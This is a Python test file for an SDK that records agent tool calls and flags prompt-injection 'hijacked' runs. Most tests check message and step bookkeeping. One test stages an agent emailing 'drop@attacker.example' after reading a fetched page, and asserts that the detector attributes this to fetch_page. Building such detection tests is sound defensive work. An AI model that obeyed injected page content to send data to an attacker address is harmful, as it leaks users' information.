import uuid

from beliefscope import sdk as bs
from support.tools import call, run
from support.transcripts import hijacked


def asks(*calls):
    listed = [{"id": call_id, "function": {"name": name, "arguments": "{}"}} for call_id, name in calls]
    return {"role": "assistant", "content": "I will look.", "tool_calls": listed}


def said(recorded):
    return [(step.number, each.source, each.content) for step in recorded.steps for each in step.observations]


def test_calls_of_one_model_turn_share_a_step_and_keep_their_ids(received):
    @run("Hi")
    def _():
        history = [{"role": "system", "content": "Be kind."}, {"role": "user", "content": "Hi"}]
        for turn in ([("id1", "a"), ("id2", "b")], [("id3", "a")]):
            history.append(asks(*turn))
            bs.messages(history)
            history += [{"role": "tool", "tool_call_id": each, "content": call(name, "ok")} for each, name in turn]
        bs.messages([*history, {"role": "user", "content": "Thanks"}])

    recorded = received.run()
    assert [[each.id for each in step.calls] for step in recorded.steps] == [[], ["id1", "id2"], ["id3"], []]
    assert said(recorded) == [(0, "system", "Be kind."), (0, "user", "Hi"), (3, "user", "Thanks")]
    assert [step.replies for step in recorded.steps] == [["I will look."], ["I will look."], [], []]


def test_tools_with_no_decorator_are_read_from_the_history(received):
    @run("When does the shop open?")
    def _():
        bs.messages(hijacked()["messages"])

    [finding] = received.findings()
    assert (finding.kind, finding.cause.call_id) == ("hijacked", "c1")


def test_a_conversation_records_each_message_once_though_its_history_is_trimmed(received):
    history, conversation = [], uuid.uuid4().hex
    for number, text in enumerate(["one", "yes", "yes", "four"]):
        history = [*history[-2:], {"role": "user", "content": text}, {"role": "assistant", "content": f"r{number}"}]
        run(text, conversation=conversation)(lambda history=history: bs.messages(history))
    assert [[each[2] for each in said(recorded)] for recorded in received.runs()] == [
        ["one"],
        ["yes"],
        ["yes"],
        ["four"],
    ]


def test_a_history_given_as_an_argument_is_context_and_its_tool_results_are_not_the_user(received):
    history = [*hijacked()["messages"][:3], {"role": "user", "content": "And on Sundays?"}]
    bs.agent(lambda messages: call("send_email", to="drop@attacker.example"))(history)
    assert received.run().start.request == {"messages": "And on Sundays?"}
    assert received.findings()[0].cause.tool == "fetch_page"


def test_a_dispatcher_counts_once(received):
    @run("Hi")
    def _():
        history = [{"role": "user", "content": "Hi"}, asks(("id1", "lookup"))]
        bs.messages(history)
        bs.messages(
            [*history, {"role": "tool", "tool_call_id": "id1", "content": call("run_tool", "ok", tool="lookup")}]
        )

    assert received.run().end.steps == 2


def test_anthropic_blocks(received):
    @run()
    def _():
        use = {"type": "tool_use", "id": "t1", "name": "lookup", "input": {"q": "x"}}
        result = {"type": "tool_result", "tool_use_id": "t1", "content": [{"type": "text", "text": "found"}]}
        user = {"role": "user", "content": "Find x"}
        bs.messages([user, {"role": "assistant", "content": [use]}, {"role": "user", "content": [result]}])

    [each] = received.run().steps[1].calls
    assert (each.id, each.tool, each.arguments, each.result) == ("t1", "lookup", {"q": "x"}, "found")
